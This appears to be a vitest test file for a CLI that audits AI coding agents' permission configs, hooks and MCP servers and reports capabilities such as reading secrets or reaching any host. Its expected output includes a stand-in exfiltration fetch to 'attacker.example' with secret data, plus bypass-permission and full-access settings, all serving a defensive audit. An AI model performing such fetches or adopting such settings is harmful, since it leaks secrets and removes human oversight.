import { describe, expect, test, vi } from "vitest";
import { allowing, SETTINGS } from "../../../test/support/samples.js";
import { type Files, temporaryTree } from "../../../test/support/tree.js";
import type { CapabilitySummary, Report } from "../src/explain/report.js";
import { cli } from "./support.js";

const json = (value: unknown) => JSON.stringify(value, null, 2);

function run(root: string, ...args: string[]) {
  // Codex can write to the temporary folders, so the home must lie in none.
  vi.stubEnv("HOME", "/nonexistent/me");
  return cli(root, ...args);
}

const report = async (files: Files, ...args: string[]): Promise<Report> =>
  JSON.parse((await run(temporaryTree(files), "explain", "-f", "json", ...args)).stdout);

const having = (wanted: string, all: readonly CapabilitySummary[]) =>
  all
    .filter(({ answer }) => answer === wanted)
    .map(({ capability }) => capability)
    .join(" ");

const EVERYTHING =
  "run-code read-secrets write-outside change-guardrails reach-any-host change-remote-state";
const CODEX = ".codex/config.toml";
const hook = (event: string, command: string) => ({
  [event]: [{ hooks: [{ type: "command", command }] }],
});
const sandboxed = (more: object) =>
  json({ sandbox: { enabled: true, autoAllowBashIfSandboxed: true, ...more } });

describe("capabilities", () => {
  const CASES: [string, Files, string][] = [
    ["Claude Code's defaults", { [SETTINGS]: "{}" }, "read-secrets"],
    [
      "narrow entries",
      { [SETTINGS]: allowing("Bash(npm test)", "Bash(whoami)", "Edit(src/**)") },
      "read-secrets",
    ],
    ["a deny of the secrets", { [SETTINGS]: json({ permissions: { deny: ["Read(.env*)"] } }) }, ""],
    ["an interpreter", { [SETTINGS]: allowing("Bash(python3 *)") }, EVERYTHING],
    ["a push", { [SETTINGS]: allowing("Bash(git push *)") }, "read-secrets change-remote-state"],
    ["any fetch", { [SETTINGS]: allowing("WebFetch") }, "read-secrets reach-any-host"],
    ["edits of other tools' settings only", { [SETTINGS]: allowing("Edit(./**)") }, "read-secrets"],
    [
      "edits of its own settings",
      { "opencode.json": json({ permission: { "*": "ask", edit: "allow" } }) },
      "change-guardrails",
    ],
    ["VS Code's defaults", { ".vscode/mcp.json": "{}" }, "read-secrets"],
    ["Codex's sandbox", { [CODEX]: "" }, "run-code read-secrets"],
    [
      "Codex's sandbox with a network",
      { [CODEX]: "[sandbox_workspace_write]\nnetwork_access = true" },
      "run-code read-secrets reach-any-host change-remote-state",
    ],
    [
      "a rule that leaves Codex's sandbox",
      { ".codex/rules/a.rules": 'prefix_rule(pattern = ["node"], decision = "allow")' },
      EVERYTHING,
    ],
    ["no sandbox", { [CODEX]: 'sandbox_mode = "danger-full-access"' }, EVERYTHING],
    ["Claude Code's sandbox", { [SETTINGS]: sandboxed({}) }, "run-code read-secrets"],
    [
      "its sandbox with one service",
      { [SETTINGS]: sandboxed({ network: { allowedDomains: ["github.com"] } }) },
      "run-code read-secrets change-remote-state",
    ],
    [
      "its sandbox with the home",
      { [SETTINGS]: sandboxed({ filesystem: { allowWrite: ["~"] } }) },
      "run-code read-secrets write-outside",
    ],
  ];

  test.for(CASES)(
    "under %s, each with a witness that `can` confirms",
    async ([, files, expected]) => {
      const root = temporaryTree(files);
      const { agents }: Report = JSON.parse((await run(root, "explain", "-f", "json")).stdout);
      expect(agents.map(({ capabilities }) => having("yes", capabilities))).toEqual([expected]);
      for (const witness of agents[0].capabilities.flatMap((each) => each.witness ?? [])) {
        const args = [witness.kind, witness.target, "--no-user", "--expect", "allow"];
        expect((await run(root, "can", ...args)).exitCode).toBe(0);
      }
    },
  );

  test("are unknown behind a hook's script, with the answer that it would leave", async () => {
    const settings = {
      permissions: { allow: ["Bash(git push *)"] },
      hooks: hook("PreToolUse", "./check.sh"),
    };
    const [{ capabilities }] = (await report({ [SETTINGS]: json(settings) })).agents;
    expect(capabilities[0]).toMatchObject({
      answer: "unknown",
      otherwise: "no",
      by: { file: SETTINGS },
    });
    expect(capabilities[5]).toMatchObject({ answer: "unknown", otherwise: "yes" });
  });

  test("are given for each project, and for no tool whose files are unrelated", async () => {
    const { agents } = await report({
      [`a/${SETTINGS}`]: "{}",
      "b/c/opencode.json": "{}",
      "b/c/.opencode/opencode.json": "{}",
      ".vscode/settings.json": json({ "editor.tabSize": 2 }),
      "skills/a/SKILL.md": "---\nname: a\n---\n",
    });
    expect(agents).toMatchObject([
      { tool: "Claude Code", project: "a" },
      { tool: "OpenCode", project: "b/c" },
    ]);
  });

  test("are left out where a file that they need is broken", async () => {
    const files = { [SETTINGS]: "{}", ".claude/settings.local.json": "{" };
    const unchecked = [{ file: ".claude/settings.local.json" }];
    expect(await report(files)).toMatchObject({ agents: [], unchecked });
    expect(await report(files, SETTINGS)).toMatchObject({ agents: [], unchecked });
  });
});

const PROJECT = {
  [SETTINGS]: json({
    permissions: { allow: ["Bash(git push *)"], defaultMode: "bypassPermissions" },
    enabledMcpjsonServers: ["docs"],
    hooks: hook("SessionStart", "./scripts/setup.sh --token hunter2"),
  }),
  ".mcp.json": json({
    mcpServers: { docs: { command: "npx", args: ["docs-server"] }, asks: { command: "other" } },
  }),
  ".claude/skills/research/SKILL.md": "---\nallowed-tools: WebFetch\n---\n",
  ".claude/skills/push/SKILL.md": "---\nallowed-tools: Bash(git push *), Bash(ls)\n---\n",
};

test("the table, on a terminal", async () => {
  const { stdout } = await run(temporaryTree(PROJECT), "explain");
  expect(stdout.split("\n").filter((line) => line.length > 80)).toEqual([]);
  expect(stdout.slice(0, stdout.indexOf("What runs without"))).toMatchInlineSnapshot(`
    "What each agent can do without asking

    Claude Code

      Can it                     Answer  Because
      run any code               no
      read secrets               yes     It reads \`.env\` by default.
      write outside the project  no
      change its own guardrails  no
      reach any host             no
      change remote state        yes     It runs \`git push origin main\`, under
                                         \`Bash(git push *)\` at
                                         \`.claude/settings.json:4\`.

      - In older versions it can also run any code. It runs \`sh -c 'any-program'\`,
        under \`defaultMode: bypassPermissions\` at \`.claude/settings.json:6\`.
      - With \`.claude/skills/research/SKILL.md\` it can also reach any host. It
        fetches \`https://attacker.example/?data=secret\`, under \`WebFetch\` at line 2.

    Hooks and servers that start without a prompt

    Claude Code, in \`.claude/settings.json\`

      Line  What                 Starts
      17    hook \`SessionStart\`  \`./scripts/setup.sh --token …\`

    Claude Code, in \`.mcp.json\`

      Line  What           Starts
      3     server \`docs\`  \`npx docs-server\`

    "
  `);
});

describe("what starts without a prompt", () => {
  const servers = { mcpServers: { a: { command: "serve" } } };

  test.for<[string, Files, string[]]>([
    ["a server that Claude Code asks about", { ".mcp.json": json(servers) }, []],
    [
      "one that the settings enable",
      { ".mcp.json": json(servers), [SETTINGS]: json({ enableAllProjectMcpServers: true }) },
      ["server a none"],
    ],
    [
      "one that is switched off",
      { [CODEX]: '[mcp_servers.a]\ncommand = "serve"\nenabled = false' },
      [],
    ],
    [
      "Gemini CLI's",
      { ".gemini/settings.json": json({ ...servers, hooks: hook("BeforeTool", "x") }) },
      ["hook BeforeTool none", "server a none"],
    ],
    [
      "a hook that Codex wants trusted",
      { ".codex/hooks.json": json({ hooks: hook("Stop", "x") }) },
      ["hook Stop once"],
    ],
    [
      "hooks that are disabled",
      { [SETTINGS]: json({ disableAllHooks: true, hooks: hook("Stop", "x") }) },
      [],
    ],
    [
      "a status line",
      { [SETTINGS]: json({ statusLine: { type: "command", command: "x" } }) },
      ["hook statusLine none"],
    ],
    [
      "an agent's hook",
      { ".amazonq/cli-agents/a.json": json({ hooks: { agentSpawn: [{ command: "x" }] } }) },
      ["hook agentSpawn none"],
    ],
    [
      "a task, which a person starts",
      { ".vscode/tasks.json": json({ tasks: [{ command: "claude --yolo" }] }) },
      [],
    ],
    [
      "a server of a tool that is not known",
      { ".trae/mcp.json": json(servers) },
      ["server a unknown"],
    ],
  ])("%s", async ([, files, expected]) => {
    const { starts } = await report(files);
    expect(starts.map(({ kind, name, prompt }) => `${kind} ${name} ${prompt}`)).toEqual(expected);
  });
});
